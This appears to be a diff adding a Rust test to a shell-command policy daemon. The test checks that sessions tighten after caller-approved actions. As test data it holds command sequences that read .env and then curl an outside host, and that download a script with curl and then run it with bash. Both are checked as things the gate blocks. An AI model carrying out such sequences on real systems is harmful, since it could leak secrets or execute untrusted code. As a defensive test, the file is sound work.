@@ -197,3 +197,30 @@ async fn large_requests_share_a_bounded_room_and_small_ones_never_wait_for_it() 
     assert_eq!(gist(&verdict), "ALLOW 0 free");
     eventually("room again", async || ask(1 << 20).await.ok()).await;
 }
+
+#[tokio::test]
+async fn an_action_left_to_the_caller_tightens_the_session_and_never_loosens_it() {
+    let policy = "extends: default\nverify: [{name: ask, commands: ['curl -o **', 'touch **'], tier_override: 3}]";
+    let daemon = Site::new().policy(policy).start().await;
+    daemon.write(daemon.workspace().join(".env"), "A=1");
+    daemon.write(daemon.workspace().join("i.sh"), "true");
+    for (session, asked, then) in [
+        ("secret", "cat .env", "curl https://new.example/"),
+        ("download", "curl -o i.sh https://files.example/i.sh", "bash i.sh"),
+        ("created", "touch fresh.txt", "rm fresh.txt"),
+    ] {
+        let ask = async |line, more| {
+            daemon.evaluate(with(with(shell(line), json!({"session": session})), more)).await
+        };
+        assert_eq!(ask(asked, json!({"dry_run": true})).await["would"], "ESCALATE", "{asked}");
+        assert!(
+            session == "created" || ask(then, json!({"dry_run": true})).await["would"] == "ALLOW",
+            "{then}"
+        );
+        assert_eq!(ask(asked, json!({"approval": "caller"})).await["awaiting_human"], true);
+        // The user may have said no, and may have made the file themselves.
+        daemon.write(daemon.workspace().join("fresh.txt"), "");
+        assert_eq!(ask(then, json!({})).await["decision"], "BLOCK", "{then}");
+        std::fs::remove_file(daemon.workspace().join("fresh.txt")).unwrap();
+    }
+}
